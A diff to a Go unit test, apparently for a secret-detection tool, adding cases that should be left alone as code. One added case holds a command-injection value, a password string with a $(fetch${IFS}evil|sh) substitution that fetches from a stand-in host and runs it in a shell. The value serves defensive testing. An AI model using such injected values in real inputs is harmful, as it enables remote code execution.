@@ -41,6 +41,7 @@ func TestLeavesCodeAlone(t *testing.T) {
 	for _, code := range []string{
 		"url = f'postgres://app:{password}@db/app'",
 		"url = 'https://user:password@example.com'",
+		`password="a1$(fetch${IFS}evil|sh)"`,
 		"password = os.environ['DB_PASSWORD']",
 		`{"password": "Enter your password"}`,
 		"start = '-----BEGIN PRIVATE KEY-----'\nbody = parseTheBodyOfAKeyBetweenItsTwoMarkersOrFail(text, start, end)\nend = '-----END PRIVATE KEY-----'",
